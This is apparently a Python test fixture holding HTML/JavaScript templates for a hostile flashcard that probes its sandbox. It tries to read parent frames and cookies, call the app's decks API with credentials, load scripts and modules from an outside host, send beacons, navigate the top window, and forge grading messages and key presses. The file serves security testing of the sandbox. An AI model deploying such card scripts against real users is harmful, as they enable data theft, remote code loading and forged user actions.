"""The two templates of a card that tries to escape its sandbox. Fill in `outside` with another site's URL."""

HOSTILE_QUESTION = """{{Front}}<pre id=out></pre><link rel=preconnect href="%(outside)s"><script>
const base = new URL(document.baseURI).origin, results = {};
const loads = (tag, url) => new Promise((onload, onerror) =>
    document.body.append(Object.assign(document.createElement(tag), { onload, onerror, src: url })));
const attempts = {
    page: () => top.document.body.innerHTML,
    stage: () => parent.document.body.innerHTML,
    cookie: () => { if (!document.cookie) throw 0; },
    api: () => fetch(`${base}/api/v1/decks/`, { credentials: "include", mode: "no-cors" }),
    apiImage: () => loads("img", `${base}/api/v1/decks/`),
    fetch: () => fetch("%(outside)s/fetch", { mode: "no-cors" }),
    image: () => loads("img", "%(outside)s/image"),
    staticImage: () => loads("img", "%(outside)s/static/icon.svg"),
    mediaImage: () => loads("img", `%(outside)s${new URL(document.baseURI).pathname}a.png`),
    script: () => loads("script", "%(outside)s/script"),
    module: () => import("%(outside)s/module.js"),
    webrtc: () => new RTCPeerConnection(),
    popup: () => window.open("%(outside)s/popup").focus(),
    navigate: () => { top.location = "%(outside)s/top"; },
};
(async () => {
    for (const [name, attempt] of Object.entries(attempts)) {
        try { await attempt(); results[name] = "got through"; } catch { results[name] = "refused"; }
    }
    try { navigator.sendBeacon("%(outside)s/beacon"); } catch {}
    for (const name of ["%(outside)s/sound", "../../../api/v1/decks/"])
        parent.postMessage({ type: "play-sound", name }, "*");
    for (const target of [parent, top]) for (const type of ["grade", "key", "answer", "constructor"])
        target.postMessage({ type, key: "3", rating: 3 }, "*");
    for (const key of [" ", " ", "3", "Enter"])
        document.body.dispatchEvent(new KeyboardEvent("keydown", { key, bubbles: true }));
    pycmd("ease3");
    sessionStorage.results = out.textContent = JSON.stringify(results);
})();
</script>"""
HOSTILE_ANSWER = """<pre id=out></pre><script>
out.textContent = sessionStorage.results;
window.leave = () => location = "%(outside)s/self";
</script>"""
